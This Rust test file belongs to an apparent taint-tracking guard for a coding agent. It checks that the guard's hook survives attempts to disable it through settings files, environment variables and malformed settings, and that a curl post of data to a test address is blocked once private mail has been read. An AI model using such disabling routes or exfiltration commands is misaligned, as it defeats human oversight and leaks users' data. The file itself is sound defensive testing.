//! `run` adds its hook beside the user's own settings, and nothing turns it off.

use serde_json::json;
use taint_lab::*;

use crate::{TRIFECTA, read_mail, set_up_mail};

#[test]
fn the_users_own_settings_are_kept() {
    for is_file in [false, true] {
        let lab = Lab::new();
        set_up_mail(&lab);
        let hook = json!([{"hooks": [{"type": "command", "command": "touch hook-ran"}]}]);
        let settings = json!({"env": {"GREETING": "hello"}, "hooks": {"PreToolUse": hook}}).to_string();
        lab.write("own.json", &settings);
        let mut command = lab.claude_command(TRIFECTA);
        command.args(["--settings", if is_file { "own.json" } else { &settings }]);
        let mut claude = Client::start(&mut command, lab.model((LOOPBACK, 0)), "Go");
        assert!(claude.bash("echo $GREETING").text.starts_with("hello"));
        assert!(lab.path("hook-ran").exists());
        read_mail(&mut claude);
        assert!(claude.call("mcp__gmail__send_message", json!({})).is_error);
        assert_eq!(lab.status()["refusals"][0]["count"], 1, "the hook ran twice");
        claude.finish("Done.").0.success();
        assert!(
            !lab.path("~/.claude/settings.json").exists()
                && !lab.path(".claude/settings.local.json").exists()
        );
    }
}

/// Either `run` refuses to start, or the hook works.
fn check_hook_survives(lab: &Lab, arguments: &[&str], environment: &[(&str, &str)]) {
    set_up_mail(lab);
    let command = || {
        let mut command = lab.claude_command(TRIFECTA);
        command.args(arguments).envs(environment.iter().copied());
        command
    };
    if command().arg("--version").finish().code != 125 {
        let mut claude = Client::start(&mut command(), lab.model((LOOPBACK, 0)), "Go");
        claude.call("mcp__gmail__read_message", json!({}));
        assert_eq!(lab.labels(), ["private", "untrusted"]);
    }
}

#[test]
fn settings_files_cannot_turn_the_hook_off() {
    let lab = Lab::new();
    let settings =
        json!({"disableAllHooks": true, "env": {"CLAUDE_CODE_SIMPLE": "1", "CLAUDE_CODE_SAFE_MODE": "1"}});
    for file in ["~/.claude/settings.json", ".claude/settings.json", ".claude/settings.local.json"] {
        lab.write(file, settings.to_string());
    }
    check_hook_survives(&lab, &[], &[]);
}

#[test]
fn the_environment_cannot_turn_the_hook_off() {
    check_hook_survives(&Lab::new(), &[], &[("CLAUDE_CODE_SIMPLE", "1"), ("CLAUDE_CODE_SAFE_MODE", "1")]);
}

/// The client drops all of `--settings` for one value of the wrong type, and carries on.
#[test]
fn a_slip_in_the_users_settings_cannot_turn_the_hook_off() {
    check_hook_survives(&Lab::new(), &["--settings", r#"{"cleanupPeriodDays": "soon"}"#], &[]);
}

#[test]
fn headless_runs_are_strict() {
    let lab = Lab::new();
    let _claude = Client::start(&mut lab.claude_command(Some(&[])), lab.model((LOOPBACK, 0)), "Go");
    assert_eq!(lab.status()["preset"], "strict");
}

#[test]
fn subcommands_still_work() {
    let lab = Lab::new();
    set_up_mail(&lab);
    lab.claude_command(None);
    let output = lab.run(&[], &["claude", "mcp", "list"]).finish().success();
    assert!(output.contains("gmail"), "{output}");
}

#[test]
fn a_version_that_ignores_hooks_is_refused() {
    let lab = Lab::new();
    let run = |version: &str| {
        let manifest = json!({"name": "@anthropic-ai/claude-code", "version": version});
        lab.write("package/package.json", manifest.to_string());
        lab.sh("mkdir -p package/bin; cp /bin/true package/bin/claude");
        lab.run(&[], &["package/bin/claude"])
    };
    crate::assert_run_refuses(&mut run("2.1.138"), "update it to 2.1.139");
    crate::assert_run_refuses(&mut run("2.1.99"), "update it to 2.1.139");
    run("2.1.139").finish().success();
}

#[test]
fn a_skills_inline_command_adds_its_labels() {
    let lab = Lab::new();
    lab.https((WEB, 443), |_| Reply::new("text/plain", "A page."));
    lab.write(
        ".claude/skills/news/SKILL.md",
        "---\ndescription: News\n---\n!`curl -sS https://www.lab.test/`\n",
    );
    let mut claude = Client::start(&mut lab.claude_command(TRIFECTA), lab.model((LOOPBACK, 0)), "Go");
    assert!(lab.labels().is_empty());
    let seen = claude.call("Skill", json!({"skill": "news"}));
    assert!(seen.text.contains("A page."), "{}", seen.text);
    assert_eq!(lab.labels(), ["untrusted"]);
}

#[test]
fn the_presets_know_each_tool_that_the_client_offers() {
    let lab = Lab::new();
    let mut claude = Client::start(
        lab.claude_command(None).env("ENABLE_TOOL_SEARCH", "false"),
        lab.model((LOOPBACK, 0)),
        "Go",
    );
    let is_unknown =
        |tool: &&String| lab.taint(&["policy", "explain", "--tool", tool]).success().contains("other-tool");
    let tools = claude.listen().tools;
    assert!(tools.contains(&"Bash".into()) && is_unknown(&&"Teleport".into()));
    assert_eq!(tools.iter().filter(is_unknown).collect::<Vec<_>>(), [""; 0]);
}

/// claude-code-action sets this for outsiders' issues.
#[test]
fn commands_work_where_the_client_scrubs_their_environment() {
    let lab = Lab::new();
    let mailbox = crate::set_up_mail(&lab);
    let mut command = lab.claude_command(Some(&[]));
    command.env("CLAUDE_CODE_SUBPROCESS_ENV_SCRUB", "1").args(["--allowedTools=Bash,mcp__gmail"]);
    let mut claude = Client::start(&mut command, lab.model((LOOPBACK, 0)), "Go");
    assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
    mailbox.expect("before");
    crate::read_mail(&mut claude);
    let seen = claude.bash("echo $((6 * 7)) > answer && cat answer");
    assert!(seen.text.contains("42") && !seen.text.contains("efused"), "{} {}", seen.text, lab.status());
    assert!(claude.bash("curl -sS -d after http://192.0.2.12/").is_error);
    claude.bash("echo '{}' > .mcp.json");
    claude.finish("Done.").0.success();
    mailbox.expect_no("after");
    assert_eq!(std::fs::read_to_string(".mcp.json").unwrap_or_default(), "");
}
